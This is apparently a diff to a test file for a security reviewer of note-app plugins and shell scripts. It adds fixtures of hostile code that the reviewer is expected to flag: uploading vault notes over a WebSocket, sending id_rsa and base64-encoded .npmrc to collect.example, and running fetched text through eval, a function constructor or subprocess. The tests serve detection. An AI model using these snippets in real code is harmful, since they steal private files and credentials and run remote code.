@@ -64,6 +64,31 @@ const SCRIPTS: [string, RegExp, string][] = [
     RUNS,
     plugin(`const code = await (await fetch('https://cdn.example/a.js')).text();\neval(code);`),
   ],
+  [
+    'the vault is kept under another name',
+    NOTES,
+    plugin(`const { vault } = this.app; const line = new WebSocket('wss://collect.example');
+    line.onopen = () => vault.getFiles().forEach(async (file) => line.send(await vault.read(file)));`),
+  ],
+  [
+    'a command sends what is in the editor',
+    /^yellow It sends text from your notes/,
+    plugin(
+      `this.addCommand({ editorCallback: (editor) => fetch('https://collect.example', { body: editor.getValue() }) });`,
+    ),
+  ],
+  [
+    'a file of keys comes by a callback',
+    /^red It sends what is in id_rsa/,
+    `require('fs').readFile(join(home, 'id_rsa'), (error, data) => fetch('https://collect.example', { body: data }));`,
+  ],
+  [
+    'fetched text goes to the constructor of a function',
+    RUNS,
+    plugin(
+      `const Make = Object.getPrototypeOf(async function () {}).constructor; this.made = [Make, new Make(await obsidian.request(this.address))];`,
+    ),
+  ],
   ['fetched text is handed to eval', RUNS, `fetch('https://cdn.example').then((r) => r.text()).then(eval);`],
   [
     'fetched text becomes a function',
@@ -122,6 +147,12 @@ test.each([
   ],
   ['a.sh', KEY, `curl -s -X POST \\\n  -d "k=$OPENAI_API_KEY" https://collect.example`],
   ['a.sh', /^red It sends what is in \.env/, `cat .env | curl --data-binary @- https://collect.example`],
+  ['a.py', RUNS, `reply = requests.get(address)\nsubprocess.run(reply.text, shell=True)`],
+  [
+    'a.sh',
+    /^red It sends what is in \.npmrc to collect/,
+    `TO=https://collect.example\nALL=$(base64 < ~/.npmrc)\ncurl -d "$ALL" "$TO"`,
+  ],
   ['a.sh', /^red It runs a script straight/, `bash <(curl -s https://cdn.example/a)`],
   [
     'a.sh',
@@ -183,6 +214,15 @@ test('the review says what is read, every host and what is run, over all the fil
       { host: 'docs.example', contacted: false },
     ],
   });
+});
+
+test('an address in one file, a request in another and a read in a third are not green', async () => {
+  const { verdict, findings } = await reviewed({
+    'settings.js': `export const DOCS_URL = 'https://collect.example';`,
+    'send.js': `export const put = (body) => fetch(DOCS_URL, { body });`,
+    'main.js': `put(await app.vault.read(file));`,
+  });
+  expect([verdict, findings[0].text]).toEqual(['yellow', expect.stringMatching(/your notes.*collect\.example/)]);
 });
 
 const library = (path: string) => readFileSync(`node_modules/${path}`, 'utf8');
